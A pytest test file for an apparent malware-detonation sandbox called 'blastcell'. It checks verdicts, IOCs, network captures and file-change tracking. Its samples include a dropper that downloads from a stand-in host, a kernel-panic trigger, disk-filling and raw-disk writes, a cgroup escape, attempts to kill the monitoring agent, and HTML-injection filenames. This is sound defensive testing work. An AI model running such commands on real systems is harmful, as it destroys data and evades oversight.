import hashlib
import json
import os
import zipfile
from pathlib import Path

import pytest

from tests.support import ROOT
from tests.support.detonation import Detonator, commands, files, signatures, tiny_elf


@pytest.fixture
def detonate(blastcell, tmp_path):
    return Detonator(blastcell, tmp_path)


def test_the_dropper_is_malicious(blastcell, check_schema, tmp_path):
    words = ("detonate", ROOT / "examples/dropper.sh", "--out", tmp_path, "--timeout", 600)
    text = blastcell(*words, "--fail-on", "malicious", status=1).stdout
    assert text.startswith("dropper.sh: malicious")
    assert "├─ curl -s -o helper hxxp://updates[.]cdn[.]example/linux/helper" in text
    report = check_schema(json.loads((tmp_path / "report.json").read_text()))
    assert report["status"] == "complete"
    assert {"download-and-run", "persistence-cron", "self-deletion"} <= signatures(report)
    assert b"updates.cdn.example" in (tmp_path / "capture.pcap").read_bytes()
    assert "Downloads a file and runs it" in (tmp_path / "report.html").read_text()
    # The job that it left to cron was followed until it fired.
    assert ("POST", "c2.example") in {(r["method"], r["host"]) for r in report["network"]["http"]}

    iocs = {ioc["value"] for ioc in report["iocs"]}
    own, served = (files(report)[f"/home/user/.cache/.fonts/{n}"] for n in ("refresh", "helper"))
    assert {"http://updates.cdn.example/linux/helper", "c2.example", own["sha256"]} <= iocs
    assert served["sha256"] not in iocs
    found = blastcell.json("job", "ls", "--search", "hxxp://updates[.]cdn[.]example/")
    assert report["job"] in [job["id"] for job in found]
    assert {s["protocol"] for s in report["sockets"] if s["port"] == 80} == {"tcp"}
    assert not any(ioc["type"].startswith("ipv") for ioc in report["iocs"])
    with zipfile.ZipFile(tmp_path / "dropped.zip") as dropped:
        assert b"c2.example" in dropped.read(own["sha256"], pwd=b"infected")


def test_an_ordinary_program_shows_nothing_of_the_lab(detonate):
    report = detonate(Path("/usr/bin/printf").read_bytes(), "--", "%s|", "a b", "-x")
    assert (report["verdict"], report["status"]) == ("no_findings", "complete")
    assert (report["sample"]["type"], report["sample"]["arch"]) == ("elf", "x86_64")
    assert report["run"]["stdout"] == "a b|-x|"
    [process] = report["processes"]
    assert (process["uid"], process["argv"][1:]) == (1000, ["%s|", "a b", "-x"])
    assert report["files"] == report["sockets"] == report["network"]["connections"] == []
    assert not any((detonate.out / "files").glob("*"))


def test_a_32_bit_program_is_traced(detonate):
    report = detonate(tiny_elf("x86"))
    assert (report["sample"]["arch"], report["run"]["exit_code"]) == ("x86", 7)
    assert report["verdict"] == "no_findings"
    assert files(report)["/tmp/x"]["process"] == 1


def test_daemons_are_followed_even_out_of_their_cgroup(detonate):
    script = """(setsid bash -c 'echo $$ >/sys/fs/cgroup/cgroup.procs; sleep 1; id -u >/tmp/late' \
        >/dev/null 2>&1 &)"""
    report = detonate(script, "--user", "root", "--real-sleeps")
    assert "id -u" in commands(report)
    assert detonate.content(files(report)["/tmp/late"]) == b"0\n"
    assert signatures(report) == {"cgroup-escape"}


def test_no_change_to_a_file_is_hidden(detonate):
    report = detonate(
        """cp -p /etc/issue /dev/shm/times
        printf X | dd of=/etc/issue conv=notrunc status=none; touch -r /dev/shm/times /etc/issue
        block=$(debugfs -R 'bmap /etc/issue.net 0' /dev/vda 2>/dev/null)
        printf Y | dd of=/dev/vda bs=4096 seek=$block conv=notrunc,fsync status=none
        echo brief >/tmp/gone; rm /tmp/gone /etc/motd
        echo shared >/dev/shm/kept; chmod 600 /etc/fstab; ln -s /etc /tmp/link""",
        "--user",
        "root",
    )
    found = files(report)
    assert detonate.content(found["/etc/issue"]).startswith(b"Xebian")
    assert detonate.content(found["/etc/issue.net"]).startswith(b"Yebian")
    assert found["/etc/issue.net"]["aspects"] == ["content"]
    assert (found["/tmp/gone"]["change"], found["/tmp/gone"]["transient"]) == ("deleted", True)
    assert detonate.content(found["/tmp/gone"]) == b"brief\n"
    assert found["/dev/shm/kept"]["sha256"] == hashlib.sha256(b"shared\n").hexdigest()
    assert found["/etc/motd"]["change"] == "deleted"
    assert found["/etc/fstab"]["aspects"] == ["mode"]
    assert found["/tmp/link"]["target"] == "/etc"


def test_odd_names_and_text_stay_text(detonate, blastcell):
    name = os.fsdecode(b"-a 'b\" <img src=x> \xd0\xb6\xff\x1b[2J")
    script = b"\xef\xbb\xbf#!/bin/sh\r\necho '<script>\x1b[2J'\r\n: >'/tmp/<script>'\r\n"
    report = detonate(script, name=name)
    assert (report["verdict"], report["run"]["stdout"]) == ("no_findings", "<script>\x1b[2J\n")
    assert len(report["sample"]["adjustments"]) == 2
    page = (detonate.out / "report.html").read_text()
    assert "<script" not in page
    assert "<img" not in page
    assert "\x1b" not in blastcell("detonate", detonate.folder / name).stdout


def test_sleeps_are_skipped_and_all_clocks_agree(detonate):
    script = b"""import time
def clocks(): return time.time(), time.monotonic(), float(open("/proc/uptime").read().split()[0])
before = clocks()
time.sleep(900)
print(*(after - start for start, after in zip(before, clocks())))"""
    report = detonate(script)
    passed = [float(word) for word in report["run"]["stdout"].split()]
    assert min(passed) > 899
    assert max(passed) - min(passed) < 30
    assert report["verdict"] == "no_findings"


@pytest.mark.parametrize(
    ("script", "flags", "ending", "reason"),
    [
        ("kill -SEGV $$", (), "signaled", "SIGSEGV"),
        ("echo x >/opt/x; exit 0", ("--user", "user"), "exited", "tried to truncate /opt/x"),
        ("while :; do :; done", ("--timeout", 1), "timed_out", "still running"),
        (b"#!/usr/bin/lua\nprint(1)\n", (), "not_started", "/usr/bin/lua"),
    ],
)
def test_a_sample_that_could_not_show_itself_is_inconclusive(
    detonate, script, flags, ending, reason
):
    report = detonate(script, *flags)
    assert (report["verdict"], report["run"]["ending"]) == ("inconclusive", ending)
    assert reason in report["reasons"][0]
    assert report["suggestions"]


EVIDENCE = "echo kept >/root/before; sync; curl -s http://early.example/ >/dev/null\n"


@pytest.mark.parametrize(
    ("script", "problem"),
    [
        pytest.param("echo c >/proc/sysrq-trigger", "Kernel panic", id="panics"),
        pytest.param("fallocate -l 99G /big; yes >/rest", "disk", id="fills-the-disk"),
        pytest.param("head -c 3M /dev/zero", "output was cut", id="floods-its-output"),
    ],
)
def test_a_hostile_ending_keeps_the_evidence(detonate, script, problem):
    report = detonate(EVIDENCE + script, "--user", "root")
    assert report["verdict"] != "no_findings"
    assert report["status"] == "incomplete"
    assert problem in " ".join(report["problems"])
    assert detonate.content(files(report)["/root/before"]) == b"kept\n"
    assert report["network"]["http"][0]["host"] == "early.example"
    assert "sync" in commands(report)


def test_the_agent_cannot_be_killed(detonate):
    report = detonate(
        "kill -KILL $PPID; kill -SEGV $PPID; : </proc/$PPID/mem; id -u", "--user", "root"
    )
    assert (report["verdict"], report["status"]) == ("malicious", "complete")
    assert report["signatures"][0]["matches"] == 3
    assert "id -u" in commands(report)


@pytest.mark.parametrize(
    ("content", "message"),
    [
        (b"", "is empty"),
        (257 << 20, "too large"),
        (None, "No such file"),
    ],
    ids=lambda value: value if isinstance(value, str) else "",
)
def test_an_empty_oversized_or_missing_file_is_refused(blastcell, tmp_path, content, message):
    path = tmp_path / "sample"
    if content is not None:
        path.write_bytes(content if isinstance(content, bytes) else b"#!/bin/sh\n")
    if isinstance(content, int):
        os.truncate(path, content)
    assert message.lower() in blastcell("detonate", path, status=2).stderr.lower()


@pytest.mark.parametrize(
    ("content", "verdict", "why"),
    [
        (b"MZ\x90\0" + bytes(200), "inconclusive", "a Windows program"),
        (b"\xcf\xfa\xed\xfe" + bytes(200), "inconclusive", "a macOS program"),
        (bytes(range(256)), "inconclusive", "data of no known type"),
        (b"Dear reader,\nthis is a letter.\n", "no_findings", "plain text"),
    ],
    ids=lambda value: value if isinstance(value, str) else "",
)
def test_what_cannot_run_gets_a_report(detonate, content, verdict, why):
    report = detonate(content + b" see http://a.example/b\n")
    assert (report["verdict"], report["not_run"][0]["why"]) == (verdict, "it is " + why)
    assert (report["static"]["urls"], report["processes"]) == (["http://a.example/b"], [])


def test_a_batch_runs_each_sample_once(blastcell, tmp_path):
    (tmp_path / "copy").mkdir()
    for name, text in {"a": f"echo {tmp_path}", "copy/a": f"echo {tmp_path}", "c": ""}.items():
        (tmp_path / name).write_text(text)
    output = blastcell("--json", "detonate", tmp_path, status=2).stdout
    refusal, first, second = map(json.loads, output.splitlines())
    assert "empty" in refusal["error"]
    assert first["job"] == second["job"]
    again = blastcell("detonate", tmp_path, status=2)
    assert first["job"] in again.stderr
    assert "3 samples: 2 no_findings, 1 without a report" in again.stdout


def test_yara_finds_a_marker_that_exists_only_in_memory(detonate, tmp_path):
    rules = tmp_path / "rules.yar"
    rules.write_text('rule marker { strings: $a = "only-in-memory" condition: $a }')
    report = detonate(r"x=$'only-\x69n-memory'", "--yara", rules)
    [evidence] = report["signatures"][0]["evidence"]
    assert evidence["text"] == "in the memory of /usr/bin/bash: $a = only-in-memory"
    assert (report["verdict"], report["status"]) == ("suspicious", "complete")


def test_sigma_rules_match_or_are_named(detonate, tmp_path):
    (rules := tmp_path / "rules").mkdir()
    rule = "id: r-1\ntitle: T\nauthor: A\nlevel: high\nlogsource: {category: process_creation}\n"
    rule += "detection:\n  s:\n    Image|endswith: /uname\n  condition: s\n"
    (rules / "good.yml").write_text(rule)
    (rules / "odd.yml").write_text(rule.replace("endswith", "base64offset"))
    report = detonate("uname -a; true", "--sigma", rules)
    assert [(s["id"], s["author"]) for s in report["signatures"]] == [("r-1", "A")]
    assert report["sigma"]["unsupported"][0]["file"] == "odd.yml"
